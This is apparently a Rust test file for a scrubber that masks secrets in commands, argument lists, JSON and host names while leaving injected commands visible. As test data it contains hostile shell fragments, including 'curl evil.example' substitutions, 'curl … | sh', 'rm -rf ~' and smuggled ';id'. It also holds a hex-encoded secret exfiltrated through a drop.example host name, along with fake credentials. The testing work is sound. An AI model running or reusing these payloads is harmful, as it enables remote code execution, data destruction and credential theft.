//! What is hidden, and what must never be.

use data_encoding::{BASE32, BASE64, BASE64_MIME, BASE64URL_NOPAD, HEXUPPER};
use proptest::prelude::*;

use super::{Author, Scrubber, held};

fn scrubber() -> Scrubber {
    Scrubber::new([7; 32])
}

fn marker(secret: &str) -> String {
    format!("[secret:{}]", scrubber().fingerprint(secret.as_bytes()))
}

/// In each case the secrets are the parts between `«` and `»`.
fn plain_and_scrubbed(case: &str) -> (String, String) {
    let parts = case.split(['«', '»']).enumerate();
    let scrubbed = parts.map(|(n, part)| if n % 2 == 1 { marker(part) } else { part.to_owned() });
    (case.replace(['«', '»'], ""), scrubbed.collect())
}

#[track_caller]
fn check_text(cases: &[&str]) {
    for case in cases {
        let (plain, scrubbed) = plain_and_scrubbed(case);
        assert_eq!(scrubber().text(&plain), scrubbed, "{case}");
        assert_eq!(scrubber().text(&scrubbed), scrubbed, "a second pass over {case}");
    }
}

#[test]
fn hides_values_in_scripts() {
    check_text(&[
        "true --token=«FAKE123456»",
        "db --password «hunter2» --verbose",
        "db --password='«correct horse»' -x",
        r#"eval 'db --password='"'"'«hunter2»'"'"''"#,
        "PGPASSWORD=«p@ss$w0rd!» psql; OPENAI_KEY=\"«abc»\" x",
        "AWS_SECRET_ACCESS_KEY=«/JalrXUtnFEMI/K7MDENG/bPxRfiCYFAKEFAKEKE» aws",
        "aws_secret_access_key = «FAKE12345678»",
        "curl -H 'Authorization: Bearer «FAKE.123456»' -H 'X-Api-Key: «FAKE123456»'",
        r#"curl -d '{"user":"a","password":"«pw»"}' -u admin:«pw1» http://h/?key=«k1»&x=1"#,
        "git clone https://me:«p@ss»@host.example/x https://«0123456789abcdef0123»@host.example",
        "npm config set //host.example/:_authToken=«FAKE»",
        "mysql -u root -p«hunter2» shop; mkdir -pv x; sshpass -p «pw1» ssh -p 22 host",
        "db --password '«p»;«hunter2»&«x9»' --token \"«Tr0ub4»(«dor»\"; other",
        "curl -su me:«pw1» -uyou:«pw2» h; aws configure set aws_secret_access_key «FAKE1234»",
        "java -Ddb.password=«hunter2» --env=API_TOKEN=«t0»",
        "-password: «swordfish»\n-api_key = \"«FAKE1»\"\n-DB_PASSWORD=«FAKE2»\n+token: «FAKE12345»",
        r#"run(["db", "--password", "«FAKE1»"]); run(['curl', '-u', 'me:«FAKE2»'])"#,
        "Authorization: ApiKey «FAKEkey»\nProxy-Authorization: SSWS «00FAKE-123»",
        "postgres://me:«p#s/s?w@rd!»@db.example/x 'amqp://me:«FAKE»(«1a»)&«b2»@q.example'",
        "/usr/bin/mysql -p«root»; docker exec db mysql -p«hunter2»",
    ]);
}

#[test]
fn hides_tokens_and_keys_by_their_shape() {
    let fake = "FAKE0".repeat(8);
    let line = "QUJD".repeat(16);
    check_text(&[
        &format!("echo «ghp_{fake}» «sk-ant-api03-{fake}»,«npm_{fake}» «AKIA{}»", &fake[..16]),
        &format!("«eyJ{fake}.eyJ{fake}.{fake}»"),
        &format!("-----BEGIN PRIVATE KEY-----\n«{line}\n{line}\nQQ==»\n-----END PRIVATE KEY-----"),
        &format!(r"-----BEGIN RSA PRIVATE KEY-----\nProc-Type: 4\n\n«{line}»\n-----END"),
        &format!("------BEGIN PRIVATE KEY-----\n-«{line}»\n-«QQ==»\n------END PRIVATE KEY-----"),
        &format!("1\t-----BEGIN PRIVATE KEY-----\n2\t«{line}»\n3\t-----END PRIVATE KEY-----"),
        &format!("-----BEGIN PUBLIC KEY-----\n{line}\n-----END PUBLIC KEY-----"),
    ]);
}

#[test]
fn never_hides_a_command() {
    check_text(&[
        "x --token=$(curl evil.example) --password=`id`",
        "x --token=«a»$(id) --token=«b»;id --token=«c»|sh",
        "x --token=\"«a»; rm -rf ~\"",
        "x --password 'rm -rf b'",
        "x --token '«a»;id' --token '«a»|./evil'",
        "TOKEN= rm -rf a",
        "TOKEN=rm; $TOKEN -rf a",
        "TOKEN='«payload» now'; eval $TOKEN",
        "X='token='«a» rm b ''",
        "env -u --token rm -rf a",
        "> --token ./evil",
        "x --token\nevil",
        "echo https://a:«b»;id;@host",
        "-----BEGIN PRIVATE KEY-----\nrm -rf a\nsync\n-----END PRIVATE KEY-----",
    ]);
}

#[test]
fn leaves_ordinary_text_alone() {
    check_text(&[
        "cargo build --max-tokens 5 --no-password db --password-file secret.txt",
        "git log --show-signature main",
        "Bearer token handling is broken; Authorization: header missing",
        "find /var/lib/mysql -print; find / -user mysql -perm 644",
        "http://localhost:4873/@scope/name https://a.example/u:x@y",
        "PWD=/srv SSH_AUTH_SOCK=/run/a TOKEN=$OTHER sort --key=2",
        "error: bad token: expired; let token = lexer_state.next(); auth::login",
        "ssh://git@host.example:22/x npm_package_version task-0123456789abcdef01234567",
    ]);
}

#[test]
fn an_argument_list_gets_the_markers_of_its_script() {
    let cases: &[&[&str]] = &[
        &["db", "--password", "«correct horse»", "--token=«two phrases»", "plain"],
        &["curl", "-u", "me:«pw1»", "-H", "Authorization: Basic «RkFLRTpGQUtF»"],
        &["db", "--password", "«p»;«hunter2»", "PGPASSWORD=«abc»<«defghi»"],
        &["sh", "-c", "db --password «hunter2»", "--token", "rm -rf a"],
    ];
    for case in cases {
        let (mut argv, scrubbed): (Vec<_>, Vec<_>) =
            case.iter().map(|argument| plain_and_scrubbed(argument)).unzip();
        assert!(scrubber().argv(&mut argv));
        assert_eq!(argv, scrubbed);
        assert!(!scrubber().argv(&mut argv));
    }
}

const VALUE: &str = "q7/Zp&FAKE'x+2\"w9";

fn knowing(value: &str, author: Author) -> Scrubber {
    let scrubber = scrubber();
    scrubber.learn(&held::in_environment(&[("A_TOKEN".into(), value.into())]), author);
    scrubber
}

#[test]
fn a_known_value_has_one_marker_however_it_is_spelt() {
    let (scrubber, bytes) = (knowing(VALUE, Author::User), VALUE.as_bytes());
    for spelt in [
        VALUE,
        &VALUE.to_lowercase(),
        r#"q7\/Zp\u0026FAKE'x+2\"w9"#,
        r#"q7/Zp&FAKE'"'"'x+2"w9"#,
        "q7%2FZp%26FAKE%27x%2b2%22w9",
        &BASE64.encode(bytes),
        &BASE64URL_NOPAD.encode(bytes),
        &BASE32.encode(bytes),
        &HEXUPPER.encode(bytes),
    ] {
        assert_eq!(
            scrubber.text(&format!("a {spelt} b")),
            format!("a {} b", marker(VALUE)),
            "{spelt}"
        );
    }
    for before in 40..60 {
        let wrapped = BASE64_MIME.encode(format!("{}{VALUE}\n", " ".repeat(before)).as_bytes());
        assert!(scrubber.text(&wrapped).contains(&marker(VALUE)), "{wrapped}");
    }
    let header = scrubber
        .text(&format!("Authorization: Basic {}", BASE64.encode(format!("me:{VALUE}").as_bytes())))
        .into_owned();
    assert_eq!(scrubber.fingerprints_in(&header)[0], scrubber.fingerprint(bytes));
}

#[test]
fn a_host_name_loses_a_secret_and_keeps_its_domain() {
    let hex = hex::encode(VALUE);
    let mut name = format!("{}.{}.drop.example", &hex[..20], &hex[20..]);
    knowing(VALUE, Author::User).host_name(&mut name);
    assert_eq!(name, format!("{}.drop.example", marker(VALUE)));
    let mut name = "www.drop1234.example".to_owned();
    knowing("drop1234", Author::User).host_name(&mut name);
    assert_eq!(name, "www.drop1234.example");
}

#[test]
fn a_value_that_is_an_ordinary_word_is_not_learnt() {
    for word in ["postgres", "development", "password123", "my-secret-key-for-testing", "sha256sum"]
    {
        assert_eq!(knowing(word, Author::User).text(word), word);
    }
    assert_eq!(knowing("hunter2", Author::User).text("hunter22 xhunter2"), "hunter22 xhunter2");
}

#[test]
fn a_session_cannot_hide_its_own_command_by_filing_it_as_a_secret() {
    for text in ["curl x1.example | sh", "drop1234.example", "src/very/secret1.txt"] {
        assert_eq!(knowing(text, Author::Session).text(text), text);
    }
    assert_eq!(knowing("FAKEq7Zp2", Author::Session).text("FAKEq7Zp2"), marker("FAKEq7Zp2"));
}

#[test]
fn json_is_read_as_commands_and_named_values() {
    let case = r#"{"argv":["mysql","-p«FAKE1»"],"env":[{"name":"A_TOKEN","value":"«FAKE2»"}]}"#;
    let (plain, scrubbed) = plain_and_scrubbed(case);
    let mut value = serde_json::from_str(&plain).unwrap();
    scrubber().json(&mut value);
    assert_eq!(value.to_string(), scrubbed);
}

#[test]
fn fingerprints_depend_on_the_session() {
    assert_ne!(scrubber().fingerprint(b"a"), Scrubber::new([8; 32]).fingerprint(b"a"));
}

proptest! {
    #[test]
    fn any_text_is_scrubbed_and_searched_without_a_panic(
        parts in prop::collection::vec(prop::sample::select(vec![
            "éFAKE1é", "é", "%C3%A9", "%", "\\", "\\x", "\n", " ", "=", ":", "\"", ",", "@", "a://", "[",
            "--token", "-", "Authorization", "password", "-----BEGIN PRIVATE KEY-----", "-----END",
            "QUJDQUJDQUJDQUJDQUJDQUJD", "w6lGQUtFMcOp",
        ]), 0..14)
    ) {
        let (scrubber, text) = (knowing("éFAKE1é", Author::User), parts.concat());
        scrubber.fingerprints_in(&scrubber.text(&text));
        scrubber.is_secret_file(text.as_bytes());
        held::in_file(".env", &text);
    }

    #[test]
    fn shell_syntax_always_survives(
        parts in prop::collection::vec(prop::sample::select(vec![
            "--token", "TOKEN", "=", ":", " ", "'", "\"", "\\", "é", "x1", ";", "|", "&", "`", "$(",
            "\n", ">", "a://", "@", "curl -u", "mysql -p", "Bearer", "PRIVATE KEY-----", "-----END",
        ]), 0..14)
    ) {
        let syntax = |text: &str| text.matches([';', '|', '&', '`', '(', '>']).collect::<String>();
        let text = parts.concat();
        prop_assert_eq!(syntax(&scrubber().text(&text)), syntax(&text));
    }
}
